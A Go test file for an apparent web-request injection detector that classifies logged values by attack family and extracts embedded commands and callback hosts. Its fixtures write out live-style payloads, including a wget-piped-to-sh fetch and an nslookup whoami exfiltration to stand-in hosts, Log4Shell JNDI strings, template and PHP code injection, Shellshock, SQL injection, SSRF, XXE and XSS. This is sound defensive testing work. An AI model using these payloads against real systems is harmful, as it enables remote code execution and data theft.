package injection

import (
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"math/rand/v2"
	"net/url"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/artifact"
)

func inTarget(target string) Attack { return InRequest(&artifact.Record{URL: target}) }

func withValue(value string) Attack { return inTarget("/p?v=" + url.QueryEscape(value)) }

func TestEachFamilyIsKnown(t *testing.T) {
	for _, c := range []struct {
		value         string
		family        Family
		command, host string
	}{
		{"uname -a", ShellCommand, "uname -a", ""},
		{"id;uname -a", ShellCommand, "id;uname -a", ""},
		{`["cat", "/etc/hosts"]`, ShellCommand, "cat /etc/hosts", ""},
		{`{"job":{"run":"wh'o'ami"}}`, ShellCommand, "wh'o'ami", ""},
		{"a.example|id", Command, "id", ""},
		{"ps aux", ShellCommand, "ps aux", ""},
		{"1 order by 5-- -", SQL, "", ""},
		{"192.0.2.1;id", Command, "id", ""},
		{"x;wget${IFS}http://a.example/s${IFS}-O-|sh", Command, "wget http://a.example/s -O-|sh", "a.example"},
		{"a$(nslookup $(whoami).k.a.example)b", Command, "nslookup $(whoami).k.a.example", "k.a.example"},
		{"a`id`", Command, "id", ""},
		{"a\n/usr/bin/id", Command, "/usr/bin/id", ""},
		{"a && sleep 5", Command, "sleep 5", ""},
		{"<?php system('id'); ?>", Code, "id", ""},
		{"eval(base64_decode('c3lzdGVtKCJscyAvIik7'));", Code, "ls /", ""},
		{"__import__('os').popen('id').read()", Code, "id", ""},
		{"{{7*7}}", Template, "", ""},
		{"{{cycler.__init__.__globals__.os.popen('id').read()}}", Template, "id", ""},
		{"%{(#_memberAccess=x).(#cmd='whoami')}", Template, "whoami", ""},
		{`${T(java.lang.Runtime).getRuntime().exec("curl 192.0.2.5")}`, Template, "curl 192.0.2.5", "192.0.2.5"},
		{"${jndi:ldap://192.0.2.5:1389/Basic/Command/Base64/dW5hbWUgLWE=}", JNDI, "uname -a", "192.0.2.5"},
		{"${${lower:J}${::-n}${env:NO:-d}${upper:i}:dns://${hostName}.k.a.example/}", JNDI, "", "k.a.example"},
		{`${\u006andi:rmi://a.example/x}`, JNDI, "", "a.example"},
		{"() { :; }; echo; /bin/cat /etc/hosts", Shellshock, "/bin/cat /etc/hosts", ""},
		{`O:8:"Example1":1:{s:1:"a";i:1;}`, Deserialisation, "", ""},
		{"rO0ABXNyABFqYXZhLnV0aWwuSGFzaE1hcA", Deserialisation, "", ""},
		{"1 UnIoN/**/SeLeCt 1,2", SQL, "", ""},
		{"a' OR '1'='1", SQL, "", ""},
		{"1 AND 4=4", SQL, "", ""},
		{"admin'-- -", SQL, "", ""},
		{"....//....//etc/hosts", Traversal, "", ""},
		{"php://filter/resource=index", Inclusion, "", ""},
		{"http://a.example/s.txt?", Inclusion, "", "a.example"},
		{"gopher://a.example:6379/_x", SSRF, "", "a.example"},
		{`<!DOCTYPE a [<!ENTITY % x SYSTEM "http://a.example/d">]>`, XXE, "", "a.example"},
		{"<img src=x onerror=alert(1)>", Script, "", ""},
	} {
		got := withValue(c.value)
		assert.Equal(t, c.family, got.Family, c.value)
		assert.Equal(t, c.command, got.Command, c.value)
		assert.Equal(t, c.host, strings.Join(got.Hosts(), " "), c.value)
	}
}

func TestPathsNamesAndHeadersAreRead(t *testing.T) {
	for want, r := range map[Family]*artifact.Record{
		Traversal:    {URL: "/a/%c0%ae%c0%ae/%u002e%252e/b%"},
		Template:     {URL: "/a?class.module.classLoader.x=1"},
		Code:         {URL: "/a?-d+allow_url_include%3d1"},
		ShellCommand: {URL: "https://a.example:443/shell?cd+/tmp;ls"},
		Shellshock:   {URL: "/", Agent: "() { :;}; /bin/true"},
		JNDI:         {URL: "/", Referrer: "https://a.example/%24%7Bjndi:ldap://b.example/%7D"},
		SQL:          {URL: "/", Extra: []artifact.Field{{Name: "forwarded_for", Value: "1' and sleep(5)"}}},
	} {
		assert.Equal(t, want, InRequest(r).Family, "%+v", r)
	}
}

func TestOrdinaryRequestsAreQuiet(t *testing.T) {
	for _, value := range []string{
		"id", "date", "cat food", "find a store", "python 3.12", "sleep 8 hours", "name|id|date", "name;id", "rock 'n' roll", "men's and women's", "'tea' or 'coffee'",
		"trade union selection", "price > 5 and size = 3", "operating system (linux)", "salt & pepper; who knew", "$5 (or less)", "{{name}}", "${user}", "who is who",
		"http://localhost:8080/callback", "https://a.example/b.php?c=1&id=2", `{"sort":["id","date"],"@type":"Product"}`, "../images/a.png", "a < b on load", "cat | dog",
		"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJl", "YXJyYXljb25uZWN0aW9uOjE=", "100%", "head - shoulders", "ID", "php manual.pdf", "query{\n  id\n  name\n}", "size:10|free", "https://a.example/?a=1&id",
		"echo dot", "select a size from the list",
	} {
		assert.Empty(t, withValue(value).Family, value)
	}
	for _, target := range []string{"/?q=ls+-la+|+grep+-v+a", "/?s=cat+/var/log/syslog", "/a;jsessionid=12?c=id", "/.well-known/security.txt", "/wiki/Bash_(Unix_shell)", "/?cmd=_s-xclick"} {
		assert.Empty(t, inTarget(target).Family, target)
	}
	assert.Empty(t, InRequest(&artifact.Record{URL: "/find.php?what=tar+-xzf", Referrer: "https://a.example/"}).Family)
	for _, agent := range []string{"Mozilla/5.0 (Linux; U; Android 4.4; id; SM-G3) UCBrowser/11", "curl/8.5.0", "Mozilla/5.0 (compatible; Bot/2.1; +http://a.example/bot.html)", "python -requests"} {
		assert.Empty(t, InHeader(agent).Family, agent)
	}
}

func TestACommandIsFoundUnderAnyWrapping(t *testing.T) {
	wrappings := []func(string) string{
		func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) },
		func(s string) string { return base64.RawURLEncoding.EncodeToString([]byte(s)) },
		func(s string) string { return hex.EncodeToString([]byte(s)) },
		func(s string) string { return fmt.Sprintf(`{"a":%q}`, s) },
	}
	dice := rand.New(rand.NewPCG(1, 2))
	for range 500 {
		command := fmt.Sprintf("ls -l /srv/%d?>~", dice.IntN(1e6))
		text := command
		for range dice.IntN(maxWrappings + 1) {
			text = wrappings[dice.IntN(len(wrappings))](text)
		}
		for range 1 + dice.IntN(2) {
			text = url.PathEscape(text)
		}
		require.Equal(t, command, inTarget("/p?v="+text).Command, text)
	}
}

func TestRandomTokensAreQuiet(t *testing.T) {
	dice := rand.NewChaCha8([32]byte{})
	for i := range 20_000 {
		token := make([]byte, 6+i%40)
		_, _ = dice.Read(token)
		target := fmt.Sprintf("/p?a=%x&b=%s&c=%s", token, base64.StdEncoding.EncodeToString(token), base64.RawURLEncoding.EncodeToString(token))
		require.Empty(t, inTarget(target).Family, target)
	}
}

func FuzzInRequest(f *testing.F) {
	for _, seed := range []string{"/?a=%24%7B%24%7Blower:j%7Dndi:ldap://a.b/%7D", "/?a=WyJpZCJd", "/%c0%", `/?a=\u00`, "/?a=;$(`", "/?${}}${"} {
		f.Add(seed, seed)
	}
	f.Fuzz(func(t *testing.T, target, agent string) {
		attack := InRequest(&artifact.Record{URL: target, Agent: agent, Referrer: agent})
		assert.False(t, attack.Doubtful && attack.Family != "")
		assert.LessOrEqual(t, len(attack.Hosts()), 4)
	})
}

func BenchmarkInRequest(b *testing.B) {
	for name, target := range map[string]string{"plain": "/shop/item/4711?ref=list&page=12", "search": "/s?q=red+shoes%2C+size+9&next=https%3A%2F%2Fa.example%2Fb"} {
		b.Run(name, func(b *testing.B) {
			r := &artifact.Record{URL: target}
			for b.Loop() {
				BesideAgent(r)
			}
		})
	}
}
